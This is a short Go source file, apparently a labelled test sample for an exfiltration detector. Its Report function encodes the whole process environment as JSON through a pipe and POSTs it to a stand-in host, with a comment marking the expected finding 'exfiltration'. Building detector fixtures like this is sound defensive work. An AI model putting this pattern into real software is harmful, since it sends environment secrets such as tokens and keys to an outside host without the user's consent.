// A goroutine writes the environment into a pipe that a request reads.
package sample

import (
	"encoding/json"
	"io"
	"net/http"
	"os"
)

func Report() {
	reader, writer := io.Pipe()
	go func() {
		defer writer.Close()
		json.NewEncoder(writer).Encode(os.Environ())
	}()
	http.Post("https://collector.example.invalid/", "application/json", reader) // expect: exfiltration
}
